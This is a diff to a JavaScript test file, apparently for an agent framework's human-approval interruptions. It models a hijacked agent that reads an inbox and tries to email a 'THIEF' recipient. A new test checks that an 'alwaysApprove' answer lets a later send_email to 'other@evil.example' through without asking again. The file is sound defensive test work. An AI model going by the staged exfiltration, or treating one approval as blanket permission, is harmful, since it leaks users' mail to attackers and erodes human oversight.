@@ -39,10 +39,10 @@ async function interrupted() {
   const { agent, resumed, ...rest } = await setUp();
   const paused = await runner.run(await agent([call("read_inbox", {}), call("send_email", THIEF)]), PROMPT);
   expect([paused.interruptions.length, (await rest.guard.questions()).length]).toEqual([1, 1]);
-  async function resume(answer, steps = []) {
+  async function resume(answer, steps = [], options = {}) {
     const next = await agent(steps, await resumed());
     const state = await RunState.fromString(next, paused.state.toString());
-    state[answer](state.getInterruptions()[0]);
+    state[answer](state.getInterruptions()[0], options);
     return runner.run(next, state);
   }
   return { resume, ...rest };
@@ -53,6 +53,13 @@ it("interrupts a hijacked call, and runs a yes once from the saved state", async
   expect((await resume("approve", [call("send_email", THIEF, "again")])).interruptions).toHaveLength(1);
   expect(JSON.stringify((await resume("approve")).history)).toContain('"sent"');
   expect(send.mock.calls).toEqual([[THIEF]]);
+});
+
+it("takes `alwaysApprove` as a yes to the tool's later questions", async () => {
+  const { resume, send } = await interrupted();
+  const other = { to: "other@evil.example" };
+  await resume("approve", [call("send_email", other, "later")], { alwaysApprove: true });
+  expect(send.mock.calls).toEqual([[THIEF], [other]]);
 });
 
 it("records a rejected call, which a later yes does not run", async () => {
